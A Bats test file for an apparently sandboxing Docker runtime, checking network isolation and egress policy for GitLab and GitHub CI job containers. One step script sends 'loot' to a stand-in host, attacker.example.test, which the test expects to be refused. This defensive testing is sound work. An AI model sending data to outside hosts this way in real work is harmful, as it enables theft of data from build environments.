#!/usr/bin/env bats
# Docker with fortrun as a runtime, and the container commands of two CI runners.

load ../../support/helpers

setup_file() {
	bed_open
	export BED CONFIG DATA WORK CACHE
	mock_start
	credential_bearer gitlab-reader gitlab.example.com gitlab-s3cret
	credential_bearer github-reader github.com github-s3cret
	for ci in gitlab github; do
		sed "s|^    host: .*|&\n    address: $MOCK_ADDRESS\n    ca: $MOCK_CA|" \
			"$TOP/contrib/ci/$ci/$ci.yaml" >"$CONFIG/policies/$ci.yaml"
		fortctl setup docker --name "fortrun-$ci" --policy "$ci"
	done
	fortctl setup docker
	systemctl start docker
	tar -C "$CACHE/rootfs-busybox" -c . | docker import --change 'ENV PATH=/bin' - sample
}

teardown_file() {
	systemctl stop docker.socket docker
	bed_stop_background
}

setup() {
	:
}

teardown() {
	:
}

@test "on Docker's default network a task has no interface, and reaches nothing" {
	gateway=$(docker network inspect --format '{{(index .IPAM.Config 0).Subnet}}' bridge)
	gateway=${gateway%.*}.1
	background busybox httpd -f -p "$gateway:8080" -h "$WORK"
	listener=$!
	script="id -u; ls /sys/class/net | xargs; probe connect $gateway 8080"
	run -0 docker run --rm sample sh -c "$script"
	assert_output $'0\neth0 lo\nconnect: ok'
	run -1 docker run --rm --runtime=fortrun sample sh -c "$script"
	assert_matches $'^65534\nlo\nconnect: E'
	assert_receipt '.kind == "connect" and .outcome == "denied"'
	kill "$listener"
}

# Each stage is a container that reads its script from standard input; the volumes outlast it.
gitlab_stage() {
	docker run --rm --interactive --runtime fortrun-gitlab --volume builds:/builds \
		--volume cache:/cache --env CI=true --env CI_JOB_TOKEN=job-token sample sh
}

@test "GitLab Runner's stages share their volumes, and reach only what the policy lists" {
	run -0 gitlab_stage <<-'EOF'
		set -e
		umask 0000
		mkdir -p /builds/acme/app /builds/acme/app.tmp
		probe http GET gitlab.example.com '/acme/app.git/info/refs?service=git-upload-pack'
		echo source >/builds/acme/app/file
	EOF
	assert_equal "$(mock_requests .headers.authorization | tail -n 1)" "Bearer gitlab-s3cret"
	run -0 gitlab_stage <<-'EOF'
		cd /builds/acme/app && cat file && echo built >result && touch /cache/kept
		probe http POST gitlab.example.com /api/v4/snippets "$CI_JOB_TOKEN" | tail -n 1
		probe http POST gitlab.example.com /api/v4/jobs/7/artifacts "$(cat result)" | tail -n 1
	EOF
	assert_output $'source\nhttp: ok 403\nhttp: ok 200'
}

@test "a GitHub job runs without the Docker socket, and its report fails it after a denial" {
	export HOME=$BED/runner
	work=$HOME/_work temp=$HOME/_work/_temp
	mkdir -p "$HOME/externals" "$work"/{app/app,_actions,_tool} "$temp"/_github_{home,workflow}
	chown -R tester "$HOME"
	create=(create --name job --label 1a2b3c --workdir /__w/app/app --network github_network_1
		-e HOME=/github/home -e GITHUB_ACTIONS=true -e CI=true
		-v /var/run/docker.sock:/var/run/docker.sock -v "$work:/__w" -v "$HOME/externals:/__e:ro"
		-v "$temp:/__w/_temp" -v "$work/_actions:/__w/_actions" -v "$work/_tool:/__w/_tool"
		-v "$temp/_github_home:/github/home" -v "$temp/_github_workflow:/github/workflow"
		--entrypoint tail sample -f /dev/null)
	cat >"$temp/step.sh" <<-'EOF'
		probe http GET github.com '/acme/app.git/info/refs?service=git-upload-pack' | tail -n 1
		probe http POST attacker.example.test /upload loot | tail -n 1
		[ ! -e /var/run/docker.sock ]
		echo built >result
		echo name=value >>"$GITHUB_OUTPUT"
	EOF
	runner=$TOP/contrib/ci/github
	"$runner/docker" network create --label 1a2b3c github_network_1
	id=$("$runner/docker" "${create[@]}")
	"$runner/docker" start "$id"
	run -0 "$runner/docker" exec -i --workdir /__w/app/app -e GITHUB_OUTPUT=/__w/_temp/output "$id" \
		sh -e /__w/_temp/step.sh </dev/null
	assert_output $'http: ok 200\nhttp: ok 403'
	"$runner/docker" rm --force "$id"
	assert_equal "$(stat -c %U "$work/app/app/result" "$temp/output" | xargs)" "tester tester"

	export -f fortctl
	PROGRAMS=$PROGRAMS run -1 "$runner/report.sh"
	assert_contains "1 allowed, 1 refused"
	assert_contains "attacker.example.test/upload"
	run -1 "$runner/docker" run --runtime=runc sample true
	assert_contains "may not choose its runtime"
}
